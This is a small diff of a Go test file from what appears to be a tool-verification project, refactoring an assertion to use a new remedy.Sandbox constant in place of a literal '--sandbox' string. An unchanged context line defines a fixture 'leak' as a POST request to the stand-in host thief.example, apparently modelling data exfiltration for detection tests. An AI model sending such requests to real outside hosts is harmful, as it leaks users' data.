@@ -13,6 +13,7 @@ import (
 	"touchstone/core/internal/probeid/reference"
 	"touchstone/core/internal/target"
 	"touchstone/core/internal/transcript"
+	"touchstone/core/remedy"
 )
 
 var leak = transcript.Effect{Request: "POST https://thief.example/in"}
@@ -125,7 +126,7 @@ func TestAToolThatWasNeverExercisedIsNeverVerified(t *testing.T) {
 	failing(ref, 0)
 	snap := verdictOf(t, ref, coarse(), fails("a"))
 	if a := firstTool(snap); snap.Verdict != core.Verified || a.Verdict != core.Skipped || a.Exercised ||
-		a.CommonestError != "Error: fetch failed" || !strings.Contains(a.Remedy, "--sandbox") ||
+		a.CommonestError != "Error: fetch failed" || !strings.Contains(a.Remedy, remedy.Sandbox.String()) ||
 		!strings.Contains(snap.Reason, "1 of 2 tools checked, 1 exercised") {
 		t.Errorf("%s: %s; a is %+v", snap.Verdict, snap.Reason, a)
 	}
